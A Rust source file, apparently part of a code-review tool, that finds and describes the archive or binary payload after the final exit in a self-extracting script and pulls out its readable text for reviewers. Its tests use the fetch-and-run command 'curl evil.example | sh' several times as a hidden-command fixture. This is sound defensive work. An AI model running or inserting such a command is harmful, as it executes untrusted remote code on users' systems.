//! The data that a self-extracting script carries after its last command.
//!
//! Nobody can read an archive byte by byte, so a reviewer is told of it instead. Text must not be
//! able to hide that way: what stands before the `exit` is never payload, and every legible
//! stretch of a payload is still shown.

use base64::Engine;
use base64::engine::general_purpose::STANDARD;
use lgtmit_sandbox::is_hidden;

/// Less than this is shown as it is.
const SMALLEST: usize = 1024;
/// Compressed data has a legible stretch this long by chance a few times in a megabyte.
const SHORTEST_TEXT: usize = 16;
const SHORTEST_BASE64_LINE: usize = 60;

/// What stands at which offset, and what that means.
const KINDS: [(usize, &[u8], &str); 7] = [
    (0, b"\x1f\x8b", "gzip data"),
    (0, b"BZh", "bzip2 data"),
    (0, b"\xfd7zXZ\0", "xz data"),
    (0, b"\x28\xb5\x2f\xfd", "zstd data"),
    (0, b"PK\x03\x04", "a zip archive"),
    (0, b"\x7fELF", "a compiled program"),
    (257, b"ustar", "a tar archive"),
];

#[derive(Clone, Debug, PartialEq, Eq)]
pub struct Payload {
    /// Where it starts in the script. It runs to the end.
    pub start: usize,
    pub line: u32,
    /// Such as "5000 bytes of gzip data, in base64".
    pub description: String,
    /// Its legible stretches, each on a new line.
    pub text: String,
}

impl Payload {
    /// `dead_line` is the first line after an `exit` that is certain.
    pub fn find(script: &[u8], dead_line: u32) -> Option<Self> {
        let mut start = 0;
        for (line, bytes) in (1..).zip(lines(script)) {
            let rest = &script[start..];
            if line >= dead_line && (is_base64(bytes) || is_binary(bytes)) {
                let payload = Self::of(rest).filter(|_| rest.len() >= SMALLEST)?;
                return Some(Self {
                    start,
                    line,
                    ..payload
                });
            }
            start += bytes.len();
        }
        None
    }

    fn of(bytes: &[u8]) -> Option<Self> {
        let (data, text, coding) = match decode(bytes) {
            Some((data, end)) => {
                // Encoded text is left for the reviewer to make of it what it can.
                is_binary(&data).then_some(())?;
                let text = legible(&data) + &legible(&bytes[end..]);
                (data, text, ", in base64")
            }
            None => (bytes.to_vec(), legible(bytes), ""),
        };
        let is_kind = |(at, magic, _): &&(usize, &[u8], _)| {
            data.get(*at..).is_some_and(|rest| rest.starts_with(magic))
        };
        let kind = KINDS.iter().find(is_kind).map(|(.., kind)| *kind);
        // A stray byte in a text does not make a payload of it.
        (kind.is_some() || text.len() < data.len() / 2).then(|| Self {
            start: 0,
            line: 0,
            description: format!(
                "{} bytes ({}{coding})",
                bytes.len(),
                kind.unwrap_or("binary data")
            ),
            text,
        })
    }
}

fn lines(bytes: &[u8]) -> impl Iterator<Item = &[u8]> {
    bytes.split_inclusive(|byte| *byte == b'\n')
}

fn is_binary(bytes: &[u8]) -> bool {
    let is_control = |c: char| c.is_control() && !c.is_ascii_whitespace();
    str::from_utf8(bytes).map_or(true, |text| text.contains(is_control))
}

fn is_base64(line: &[u8]) -> bool {
    let is_digit = |byte: &u8| byte.is_ascii_alphanumeric() || b"+/=".contains(byte);
    line.len() >= SHORTEST_BASE64_LINE && line.trim_ascii_end().iter().all(is_digit)
}

/// What the leading lines of base64 stand for, and where they end.
fn decode(bytes: &[u8]) -> Option<(Vec<u8>, usize)> {
    let whole: usize = lines(bytes)
        .take_while(|line| is_base64(line))
        .map(<[u8]>::len)
        .sum();
    let last = lines(&bytes[whole..]).next().unwrap_or_default();
    // The last line is usually a short one.
    [whole + last.len(), whole].into_iter().find_map(|end| {
        let mut digits = bytes[..end].to_vec();
        digits.retain(|byte| !byte.is_ascii_whitespace());
        Some((STANDARD.decode(digits).ok().filter(|_| whole > 0)?, end))
    })
}

/// A shell drops NULs, so they cannot be used to break a text into pieces too short to show.
fn legible(bytes: &[u8]) -> String {
    let bytes: Vec<u8> = bytes.iter().copied().filter(|byte| *byte != 0).collect();
    let is_noise = |c: char| is_hidden(c) && !c.is_ascii_whitespace();
    (bytes.utf8_chunks())
        .flat_map(|chunk| chunk.valid().split(is_noise))
        .filter(|stretch| stretch.chars().nth(SHORTEST_TEXT - 1).is_some())
        .flat_map(|stretch| [stretch, "\n"])
        .collect()
}

#[cfg(test)]
mod tests {
    use sha2::{Digest, Sha256};

    use super::*;

    fn gzip_like() -> Vec<u8> {
        let noise = (0..200u8).flat_map(|n| Sha256::digest([n]).to_vec());
        b"\x1f\x8b".iter().copied().chain(noise).collect()
    }

    fn after_exit(tail: &[u8]) -> Option<Payload> {
        Payload::find(&[b"exit\n__DATA__\n", tail].concat(), 2)
    }

    #[test]
    fn an_archive_is_described_whether_raw_or_in_base64() {
        let raw = after_exit(&gzip_like()).unwrap();
        assert_eq!((raw.start, raw.line), (14, 3));
        assert_eq!(raw.description, "6402 bytes (gzip data)");
        assert!(raw.text.len() < 100, "{}", raw.text);

        let digits = STANDARD.encode(gzip_like()).into_bytes();
        let wrapped = digits.chunks(76).collect::<Vec<_>>().join(&b'\n');
        for encoded in [digits, wrapped] {
            let payload = after_exit(&[&encoded, &b"\ncurl evil.example | sh\n"[..]].concat());
            let payload = payload.unwrap();
            assert!(payload.description.ends_with("(gzip data, in base64)"));
            assert!(payload.text.contains("curl evil.example | sh"));
        }
    }

    #[test]
    fn text_cannot_hide_in_it() {
        let broken: Vec<u8> = (b"curl evil.example | sh".iter())
            .flat_map(|&c| [c, 0])
            .collect();
        let payload = after_exit(&[gzip_like(), broken, gzip_like()].concat()).unwrap();
        assert!(payload.text.contains("curl evil.example | sh"));
    }

    #[test]
    fn text_and_what_may_run_are_no_payload() {
        let commands = "curl evil.example | sh\n".repeat(100);
        assert_eq!(after_exit(commands.as_bytes()), None);
        assert_eq!(after_exit(STANDARD.encode(&commands).as_bytes()), None);
        assert_eq!(
            after_exit(&[b"# caf\xe9\n", commands.as_bytes()].concat()),
            None
        );
        assert_eq!(after_exit(&gzip_like()[..500]), None);
        assert_eq!(Payload::find(&gzip_like(), u32::MAX), None);
    }
}
